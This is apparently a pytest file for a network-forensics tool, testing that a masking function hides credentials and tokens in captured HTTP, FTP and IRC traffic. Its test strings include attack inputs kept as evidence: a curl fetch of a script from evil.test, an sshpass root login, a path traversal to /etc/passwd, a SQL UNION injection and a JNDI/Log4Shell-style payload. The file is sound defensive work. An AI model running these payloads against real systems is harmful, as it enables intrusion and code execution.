from dataclasses import replace

import polars as pl
import pytest

from forensic.behaviour.facts import Facts
from forensic.tables.masking import masked
from forensic.tables.schemas import TABLES
from samples.traffic import Capture, http
from tests.capture.files import CLIENT, SERVER, read

HTTP = TABLES["http"]


@pytest.mark.parametrize(
    ("text", "expected"),
    [
        ("/login?user=bob&Password=s3cr&t&next=/", "/login?user=bob&Password=#&next=/"),
        ("user%5Bpassword%5D=s3&api_key=k", "user%5Bpassword%5D=#&api_key=#"),
        ("/r?to=%2Fa%3Ftoken%3Ds3%26x%3D1", "/r?to=%2Fa%3Ftoken%3D#%26x%3D1"),
        ('password="s3"', 'password="#"'),
        ("/a;jsessionid=s3", "/a;jsessionid=#"),
        ("/a?%70assword=s3&a%5B%5D=%41", "/a?%70assword=#&a%5B%5D=%41"),
        ("http://bob:s3@site.test/", "http://#@site.test/"),
        ('{"user": "bob", "password": "s\\"3", "pin": 1234}', '{"user": "bob", "password": "#", "pin": #}'),
        ('<a><w:Password Type="t">s3</w:Password></a>', '<a><w:Password Type="t">#</w:Password></a>'),
        ('name="pwd"\r\n\r\ns3\r\n--b', 'name="pwd"\r\n\r\n#\r\n--b'),
        (
            "Accept: */* | X-Api-Key: s3 | X-Auth-Token: t | DNT: 1",
            "Accept: */* | X-Api-Key: # | X-Auth-Token: # | DNT: 1",
        ),
        ("/search?q=passwords&keyword=a&zipcode=1", "/search?q=passwords&keyword=a&zipcode=1"),
    ],
)
def test_embedded_secrets(text, expected):
    once = masked(pl.DataFrame({"request_body": [text, None]}), HTTP)
    assert once["request_body"].str.replace_all(r"<hidden \d>", "#").to_list() == [expected, None]
    assert masked(once, HTTP).equals(once)


def test_distinct_values_stay_distinct():
    frame = pl.DataFrame({"password": ["z", "a", None, "z"], "uri": ["/?pw=z", "/", "/?pw=a", "/?pw=z"]})
    once = masked(frame, HTTP)
    assert once["password"].to_list() == ["<hidden 1>", "<hidden 2>", None, "<hidden 1>"]
    assert once["uri"].to_list() == ["/?pw=<hidden 1>", "/", "/?pw=<hidden 2>", "/?pw=<hidden 1>"]
    assert masked(once, HTTP).equals(once)
    assert masked(frame.clear(), HTTP).equals(frame.clear())


def test_one_password_has_one_mask_whatever_stands_beside_it():
    frame = pl.DataFrame({"uri": ["/?pw=z&n=1&token=a", "/?pw=z&n=2&token=b"], "request_body": [None, "pw=y"]})
    assert masked(frame, HTTP).rows() == [
        ("/?pw=<hidden 1>&n=1&token=<hidden 2>", None),
        ("/?pw=<hidden 1>&n=2&token=<hidden 3>", "pw=<hidden 4>"),
    ]


@pytest.mark.parametrize(("query", "guesses"), [("pwd=same&n={}", 1), ("pwd={:032x}", 0), ("pwd=guess{}", 9)])
def test_masking_neither_makes_nor_hides_guesses(tmp_path, query, guesses):
    connection = (capture := Capture()).connect(CLIENT, SERVER, 80)
    for number in range(9):
        connection.exchange(http.request("/status?user=cam&" + query.format(number)), http.response())
    case = read(tmp_path, capture)
    for table in (case.tables["http"], masked(case.tables["http"], HTTP)):
        facts = Facts(replace(case, tables=case.tables | {"http": table}))
        assert facts.frame("login", ["guesses"])["guesses"].sum() == guesses


def test_irc_logins():
    rows = [
        ("PASS", "s3", None),
        ("OPER", "bob", "s3"),
        ("PRIVMSG", "NickServ", "IDENTIFY s3"),
        ("PRIVMSG", "#a", "hi"),
    ]
    once = masked(pl.DataFrame(rows, ["command", "value", "addl"], orient="row"), TABLES["irc"])
    assert "s3" not in str(once.rows())
    assert once.row(3) == rows[3]
    assert masked(once, TABLES["irc"]).equals(once)


@pytest.mark.parametrize(
    "body",
    [
        '--b\r\nContent-Disposition: form-data; name="password"\r\n\r\ns3\r\n--b\r\nkept',
        '--b\nContent-Disposition: form-data; name="pin"\nContent-Type: text/plain\n\ns3\n--b\nkept',
        '{\n\t"password":\n\t\t"s3",\n\t"kept": 1}',
        '{password: "s3", kept: 1}',
        '[{"name": "password", "value": "s3"}, "kept"]',
        "user: bob\n  password: s3\nkept: 1",
        "user = bob\r\npassword = s3\r\nkept = 1",
        "kept=1\npin=s3",
        "kept\neyJhbGciOiJIUzI1NiJ9.e30.s3",
        "pass1-text=s3&pass_confirm=s3&bypass_cache=kept",
        "<kept><methodName>wp.getUsersBlogs</methodName><string>bob</string><string>s3</string>",
        f"/bot1234:s3{'a' * 33}/kept",
    ],
)
def test_bodies_as_the_parser_stores_them(tmp_path, body):
    (capture := Capture()).connect(CLIENT, SERVER, 80).send(http.request(method="POST", body=body.encode()))
    once = masked(read(tmp_path, capture).tables["http"], HTTP)
    assert "s3" not in once["request_body"].item()
    assert "kept" in once["request_body"].item()
    assert masked(once, HTTP).equals(once)


@pytest.mark.parametrize(
    ("table", "secret", "harmless"),
    [
        ("http", {"username": "ghp_s3" + "a" * 30}, {"username": "administrator.of.site2@example.com"}),
        (
            "http",
            {"other_headers": 'Content-Disposition: form-data; name="pwd"', "request_body": "s3"},
            {"other_headers": 'Content-Disposition: form-data; name="file"', "request_body": "text"},
        ),
        ("ftp", {"command": "ACCT", "arg": "s3"}, {"command": "RETR", "arg": "a"}),
        ("ftp", {"command": "SITE", "arg": "PSWD s3 s3"}, {"command": "SITE", "arg": "EXEC id"}),
        ("ftp", {"command": "unknown", "reply_msg": "'PASSs3'?"}, {"command": "USER", "reply_msg": "Go on"}),
        ("irc", {"command": "MODE", "addl": "+k s3"}, {"command": "MODE", "addl": "+o bob"}),
        ("irc", {"command": "PRIVMSG", "addl": ".login s3"}, {"command": "PRIVMSG", "addl": ".udp 192.0.2.1"}),
    ],
)
def test_secrets_that_no_name_marks(table, secret, harmless):
    once = masked(pl.DataFrame([secret, harmless]), TABLES[table])
    assert "s3" not in str(once.row(0))
    assert once.row(1, named=True) == harmless
    assert masked(once, TABLES[table]).equals(once)


def test_a_password_that_holds_an_ampersand_is_hidden_to_its_end():
    sent = {"raw_uri": ["/?password=a%26tail%3D1&page=2"], "uri": ["/?password=a&tail=1&page=2"]}
    hidden = masked(pl.DataFrame(sent), HTTP)
    assert hidden.row(0) == ("/?password=<hidden 1>&page=2",) * 2
    assert masked(hidden, HTTP).equals(hidden)


def test_a_user_agent_may_quote_a_url_with_credentials():
    agents = pl.DataFrame({"user_agent": ["bot (+https://ann:hunter2@example.com/)", "Mozilla/5.0 (X11; rv:128.0)"]})
    assert masked(agents, HTTP)["user_agent"].to_list() == [
        "bot (+https://<hidden 1>@example.com/)",
        "Mozilla/5.0 (X11; rv:128.0)",
    ]


TOKEN = "s3A9f8b7C6d5e4F3a2b1c0d9e8f7a6b5c4d3"


@pytest.mark.parametrize(
    "template",
    [
        "/a?x=ghp_#&y=1",
        "/a?next=%2Fb%3Fx%3Dsk_live_#",
        '{"x": "xoxb-#"}',
        "/maps?k=AIza#",
        "/a?h=Bearer%20#",
        "X-Upstream: Basic # | DNT: 1",
        "/account/reset-password/#?lang=en",
        "/reset/MTI/#/",
        "/api/v1/token/#",
        "/user/bob/password/#/go",
        "/services/T0001/B0002/#",
        "/api/webhooks/123/#",
        "/app/(S(#))/page.aspx",
        "/r?to=ftp%3A%2F%2F#%40site.test",
        "u=bob&p=#&go=1",
        "senha=#&cardNumber=#&authCode=#&_csrf=#",
        "cmd=curl -s -u bob:# http://evil.test/x.sh",
        "cmd=sshpass -p # ssh root@10.0.0.1",
        "-----BEGIN RSA PRIVATE KEY-----#-----END RSA PRIVATE KEY-----",
    ],
)
def test_secrets_by_their_shape_or_place(template):
    once = masked(pl.DataFrame({"request_body": [template.replace("#", TOKEN)]}), HTTP)
    assert once["request_body"].str.replace_all(r"<hidden \d+>", "#").item() == template
    assert masked(once, HTTP).equals(once)


@pytest.mark.parametrize(
    "text",
    [
        "/download/d41d8cd98f00b204e9800998ecf8427e",
        "/auth/../../../../etc/passwd",
        "/session/d41d8cd98f00b204e9800998ecf8427e.php",
        "/password/reset",
        "/keys/how-to-rotate-in-2024",
        "/a?p=1' UNION SELECT 1--",
        "/a?x=${jndi:ldap://203.0.113.9/Basic/Command/Base64/d2dldCBodHRw}",
        "/docs/npm_configuration_reference_guide",
        "q=basic understanding of bearer certificates",
    ],
)
def test_evidence_is_not_taken_for_a_secret(text):
    assert masked(pl.DataFrame({"uri": [text]}), HTTP)["uri"].item() == text
